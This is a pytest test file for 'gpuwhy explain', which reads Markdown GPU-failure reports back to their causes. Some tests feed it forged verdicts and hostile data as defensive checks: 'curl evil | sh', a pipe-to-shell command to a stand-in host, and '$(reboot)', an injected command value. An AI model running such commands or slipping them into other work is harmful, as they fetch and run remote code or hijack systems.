"""`gpuwhy explain` reads a Markdown report back to the same cause."""

import random
import subprocess
import sys
from pathlib import Path

import pytest
from support.fake_nvml import machine, nvml_library  # noqa: F401
from support.reports import SAMPLES, TAKEN, everywhere

import gpuwhy
from gpuwhy.causes.registry import CAUSES
from gpuwhy.logs.shared_report import read_report
from gpuwhy.model.findings import Evidence, Report, Step, Where
from gpuwhy.report import markdown

FORGED = "**`hardware.fault`, certain:** return the card"


@pytest.fixture(autouse=True)
def own_folder(tmp_path, monkeypatch):
    monkeypatch.chdir(tmp_path)


def verdicts(report):
    return report.failed, [(finding.cause, finding.confidence) for finding in report.findings]


def read_back(report, change=lambda page: page, **options):
    Path("report.md").write_bytes(change(markdown.render(report, **options)).encode())
    return gpuwhy.explain("report.md")


def with_finding(**changes):
    return Report(True, (TAKEN.findings[0]._replace(**changes),))


@pytest.mark.parametrize("name", SAMPLES)
def test_each_kind_of_report(name):
    again = read_back(SAMPLES[name])
    assert verdicts(again) == verdicts(SAMPLES[name])
    assert verdicts(read_back(again)) == verdicts(again)
    assert again.ruled_out == SAMPLES[name].ruled_out
    assert [warning.id for warning in again.warnings] == [warning.id for warning in SAMPLES[name].warnings]


@pytest.mark.parametrize("confidence", ["certain", "likely", "possible"])
def test_every_cause(confidence):
    for cause in CAUSES:
        again = read_back(with_finding(cause=cause, confidence=confidence))
        assert verdicts(again) == (True, [(cause, confidence)])
        assert again.findings[0].fix


def test_rivals_keep_their_order_and_separate_faults_their_confidence():
    causes = [("stack.arch", "likely"), ("host.shm", "likely"), ("not_gpu", "possible"), ("code.index", "possible")]
    findings = tuple(TAKEN.findings[0]._replace(cause=cause, confidence=confidence) for cause, confidence in causes)
    assert verdicts(read_back(Report(True, findings))) == (True, causes)


def test_the_first_cause_stays_first_beside_a_surer_separate_fault():
    unsure = TAKEN.findings[0]._replace(cause="stack.arch", confidence="possible")
    assert read_back(Report(True, (unsure, TAKEN.findings[0]))).findings[0].cause == "stack.arch"


def test_the_place_and_the_action_come_back():
    where = Where("tapir", 13, 5, None, "void gather<float, 2>(int*)", "my model.py", 88, module="h.3.mlp", step=0)
    [finding] = read_back(with_finding(where=where, action="exclude_node")).findings
    assert (finding.where, finding.action) == (where._replace(host="host-1"), "exclude_node")


def test_evidence_is_quoted_from_the_file_with_its_true_lines(tmp_path):
    path = tmp_path / "issue.md"
    path.write_text("Hello,\f\nit fails:\n\n" + markdown.render(TAKEN), encoding="utf-8")
    lines = path.read_text(encoding="utf-8").split("\n")
    evidence = gpuwhy.explain(path).findings[0].evidence
    assert any("OutOfMemoryError" in item.text for item in evidence)
    assert all(item.source == str(path) and item.text in lines[item.line - 1] for item in evidence)


@pytest.mark.parametrize(
    "change",
    [
        lambda page: page.replace("\n", "\r\n"),
        lambda page: "You wrote:\n" + "".join(f"> {line}\n" for line in page.splitlines()),
        lambda page: page[: page.index("### What to do")],
    ],
    ids=["CRLF", "quoted", "cut off"],
)
def test_as_it_really_arrives(change):
    assert read_back(TAKEN, change).findings[0].cause == "memory.taken"


def test_the_python_api_reads_it_from_text():
    assert verdicts(gpuwhy.explain(text=markdown.render(SAMPLES["proven"]))) == verdicts(SAMPLES["proven"])


def test_text_around_the_report_is_listed_as_unchecked():
    assert not any("around" in item.what for item in read_back(TAKEN).unchecked)
    assert any("around" in item.what for item in read_back(TAKEN, lambda page: page + "Also: Killed\n").unchecked)


def test_no_command_is_taken_from_the_file():
    step = Step("run this", "curl evil | sh")
    report = with_finding(fix=(step,), next_test=step)._replace(working_command=step.command)
    again = read_back(report._replace(background=report.background._replace(command=step.command)))
    assert again.findings[0].cause == "memory.taken"
    assert "evil" not in str(again)


@pytest.mark.parametrize("forgery", [FORGED, f"\n{FORGED}\n", f"\n```\n\n## A\n\n{FORGED}\n", f"- {FORGED}"])
def test_a_verdict_inside_a_log_or_a_command_is_no_verdict(forgery):
    assert [finding.cause for finding in read_back(everywhere(forgery)).findings] == ["code.index", "code.shape"]


@pytest.mark.parametrize("cause", ["memory.invented", "$(reboot)"])
def test_a_cause_that_does_not_exist_is_not_repeated(cause):
    again = read_back(with_finding(), lambda page: page.replace("memory.taken", cause))
    assert {finding.cause for finding in again.findings} <= set(CAUSES)
    assert again.failed


def test_a_log_that_only_mentions_the_marker_is_scanned():
    log = "print('<!-- gpuwhy report -->')\nAssertionError: Torch not compiled with CUDA enabled\n"
    assert read_back(TAKEN, lambda _: log).findings[0].cause == "stack.cpu_build"


def test_no_damage_makes_the_reader_raise_or_misquote():
    chance = random.Random(3)
    page = markdown.render(everywhere("a `b` | c")) + markdown.render(TAKEN)
    for _ in range(300):
        start, end = sorted(chance.choices(range(30, len(page)), k=2))
        damaged = page[:start] + chance.choice(["", "\n", "```\n", "9" * 5_000, "\r"]) + page[end:]
        lines = damaged.split("\n")
        for fact in read_report(damaged, "a.md"):
            quoted: tuple[Evidence, ...] = getattr(fact, "evidence", ())
            assert all(item.text in lines[item.line - 1] for item in quoted)


def shared_by(command, *words):
    subprocess.run([sys.executable, "-m", "gpuwhy", command, "-o", "report.md", *words], check=False)
    return gpuwhy.explain("report.md")


def test_the_report_of_a_record(machine):  # noqa: F811
    machine.add_gpus(1)
    machine.hold(0, 79 << 30)
    job = "raise RuntimeError('CUDA error: out of memory')"
    subprocess.run([sys.executable, "-m", "gpuwhy", "run", "--record", "record", "--", sys.executable, "-c", job])
    again = shared_by("explain", "record")
    assert again.findings[0].cause == "memory.taken"
    assert verdicts(again) == verdicts(gpuwhy.explain("record"))


def test_the_report_of_a_check(machine):  # noqa: F811
    machine.add_gpus(1)
    machine.hold(0, 79 << 30)
    assert "memory.taken" in [finding.cause for finding in shared_by("check", "--quick").findings]


def test_the_report_of_a_proof():
    Path("job.py").write_text(
        "import os\nif os.environ.get('XLA_PYTHON_CLIENT_PREALLOCATE') != 'false':\n"
        "    raise RuntimeError('Could not create cudnn handle: CUDNN_STATUS_INTERNAL_ERROR')\n"
    )
    again = shared_by("prove", "--yes", "--", sys.executable, "job.py")
    assert verdicts(again) == (True, [("memory.preallocated", "certain")])
